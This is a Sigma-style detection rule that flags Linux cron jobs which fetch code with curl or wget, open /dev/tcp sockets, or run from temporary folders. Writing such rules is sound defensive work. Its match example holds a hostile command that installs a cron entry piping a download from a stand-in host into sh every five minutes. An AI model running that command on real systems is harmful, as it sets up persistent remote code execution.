title: Scheduled job that fetches code or opens a shell
id: 6e860ae0-ca2c-498b-ba68-7fb074608f4b
description: >-
  A cron job was installed that downloads something, opens a socket, or runs from a temporary
  folder.
level: high
tags: [attack.persistence, attack.t1053.003]
logsource:
  product: linux
  category: process_creation
detection:
  selection:
    process.command_line|re:
      - \*.*(?:\bcurl\s|\bwget\s|/dev/tcp/|\s/dev/shm/|\s/tmp/\.).*(?:\|\s*crontab\s+-|>\s*/(?:etc/cron|var/spool/cron))
  condition: selection
examples:
  match:
    - process.command_line: sh -c echo "*/5 * * * * curl x.example/a|sh" > /etc/cron.d/sys
  miss:
    - process.command_line: crontab -l
    - process.command_line: sh -c echo "0 3 * * * /opt/backup.sh" | crontab -
